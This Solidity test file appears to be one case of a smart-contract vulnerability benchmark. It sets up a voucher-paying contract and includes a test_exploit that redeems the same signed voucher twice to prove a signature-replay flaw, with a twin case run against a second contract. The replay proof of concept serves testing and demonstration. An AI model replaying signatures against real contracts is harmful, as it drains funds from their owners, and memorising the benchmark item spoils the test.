// SPDX-License-Identifier: MIT
pragma solidity ^0.8.20;

import {Fir} from "../src/Fir.sol";
import {Olive} from "../src/Olive.sol";
import {Proof} from "./Proof.sol";

abstract contract Case007Proof is Proof {
    uint256 internal constant ISSUER_KEY = 1;
    Fir private till;

    function setUp() public {
        till = Fir(payable(deploy()));
        vm.deal(address(till), 10 ether);
    }

    function redeemFirstVoucher(address payee) private {
        bytes32 digest = keccak256(abi.encode(block.chainid, address(till), payee, 1 ether, 0));
        (uint8 v, bytes32 r, bytes32 s) = vm.sign(ISSUER_KEY, digest);
        vm.prank(payee);
        till.redeem(1 ether, v, r, s);
    }

    function test_ordinaryUse() public {
        redeemFirstVoucher(ALICE);
        require(ALICE.balance == 1 ether, "the voucher was not paid");
    }

    function test_exploit() public {
        redeemFirstVoucher(MALLORY);
        redeemFirstVoucher(MALLORY);
        require(MALLORY.balance == 2 ether, "the voucher paid once");
    }
}

contract Case007 is Case007Proof {
    function deploy() internal override returns (address) {
        return address(new Fir(vm.addr(ISSUER_KEY)));
    }
}

contract Case007Twin is Case007Proof {
    function deploy() internal override returns (address) {
        return address(new Olive(vm.addr(ISSUER_KEY)));
    }
}
